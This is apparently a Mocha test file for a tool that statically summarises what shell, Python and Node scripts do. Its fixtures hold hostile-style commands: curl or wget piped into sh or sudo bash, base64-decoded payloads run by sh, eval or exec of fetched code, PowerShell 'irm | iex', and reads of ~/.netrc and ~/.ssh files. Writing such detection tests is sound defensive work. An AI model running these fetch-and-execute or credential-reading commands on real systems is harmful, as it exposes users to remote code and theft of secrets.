import assert from 'node:assert/strict';
import { describe, it } from 'mocha';
import { summarize } from '../../../src/formats/script/summarize.ts';
import { HOLE } from '../../../src/formats/script/summary.ts';
import { Disk } from '../../../src/platform/disk.ts';
import { Sandbox } from '../../support/sandbox.js';

const RUNNERS = { sh: 'bash', py: 'python3', js: 'node' };

/** What a script would do, in short. It is only read. */
function actionsOf(language, code, kinds) {
  const { project } = new Sandbox({ [`a.${language}`]: code });
  const shell = { folder: project, variables: { HOME: '/home/user' } };
  const { actions } = summarize(`${RUNNERS[language]} a.${language}`, {
    disk: new Disk(),
    shell,
    tracksActions: true,
  });
  return actions
    .filter(({ kind }) => kinds.includes(kind))
    .map((action) => action.service ?? action.address ?? action.path ?? action.name ?? action.what)
    .map((text) => text.replace(project, '.').replaceAll(HOLE, '…'));
}

const URL = 'https://example.com/i';

const CASES = {
  'runs-download': [
    ['sh', `curl -fsSL ${URL} | sudo -E bash -s -- -y`, [URL]],
    ['sh', `u=${URL}; wget -qO- "$u" | base64 -d | sh`, [URL]],
    ['sh', `bash <(curl -s ${URL})`, [URL]],
    ['sh', `code=$(curl -s ${URL}); eval "$code"`, [URL]],
    ['sh', `f=$(mktemp); curl -o "$f" ${URL}; sh "$f"`, [URL]],
    ['sh', `curl ${URL} > tool; ./tool`, [URL]],
    ['js', `require('child_process').execSync('curl ${URL} | sh')`, [URL]],
    ['js', `fetch('${URL}').then((r) => r.text()).then((code) => eval(code))`, [URL]],
    ['py', `from urllib.request import urlopen\nexec(urlopen('${URL}').read())`, [URL]],
    ['sh', `curl ${URL} | python3 -m json.tool; curl ${URL} | python3 -c 'print(1)'`, []],
    ['sh', `echo "curl ${URL} | sh" # curl ${URL} | sh`, []],
    ['sh', `bash other.sh "$(curl ${URL})"`, []],
  ],
  contacts: [
    ['sh', `curl -m 5 -H 'Referer: https://example.org' -d @- ${URL}`, [URL]],
    ['sh', 'command -v curl; curl --version; git status; git -C a push', ['a git remote']],
    ['js', `require('https').request({ hostname: 'example.com' })`, ['example.com']],
    ['py', `import requests\n@command\ndef send():\n  requests.Session().post('${URL}')`, [URL]],
    ['py', `import subprocess\nsubprocess.run(['curl', '-s', '${URL}'])`, [URL]],
    ['py', `import socket\nsocket.socket().connect(('example.com', 1))`, ['example.com']],
    ['sh', 'sudo "$0"; cat < /dev/tcp/example.com/80', ['example.com']],
    ['py', `print('${URL}')`, []],
  ],
  reads: [
    ['sh', `grep -q '.env' .gitignore; wc < ~/.netrc`, ['./.gitignore', '/home/user/.netrc']],
    ['py', `from pathlib import Path\n(Path.home() / '.ssh' / name).read_text()`, ['/home/user/.ssh/…']],
  ],
  writes: [
    ['sh', `echo a >> ~/.zshrc 2>/dev/null; sed -i '/x/d' b`, ['/home/user/.zshrc', './b']],
    [
      'js',
      `require('fs').writeFileSync(require('path').join(require('os').homedir(), 'a'), '')`,
      ['/home/user/a'],
    ],
    ['py', `import os\nopen(os.path.expanduser('~/a'), 'a'); open('b')`, ['/home/user/a']],
  ],
  'runs-package': [
    ['sh', 'npx -y a@latest x; npx --no-install b; uvx --from c d', ['a@latest', 'c']],
    [
      'sh',
      `cmd /c npx -y a; cmd.exe /d /C 'npx b'; 'C:\\nodejs\\npx.cmd' c; npm exec -y d`,
      ['a', 'b', 'c', 'd'],
    ],
  ],
  'runs-unknown': [
    ['sh', 'echo "$X" | base64 -d | sh; eval "echo 1"', ['code']],
    ['sh', `powershell -NoProfile -Command 'irm ${URL} | iex'`, ['language']],
    ['sh', `cmd /c 'cd a && b'`, ['language']],
    ['sh', `ruby -e 'puts 1'`, ['language']],
    ['sh', 'cmd /c npx a; pwsh -File a.ps1; ruby --version', []],
  ],
};

describe('the actions of a script', () => {
  for (const [kind, cases] of Object.entries(CASES))
    for (const [language, code, expected] of cases)
      it(`${kind}: ${code}`, () => assert.deepEqual(actionsOf(language, code, [kind]), expected));
});
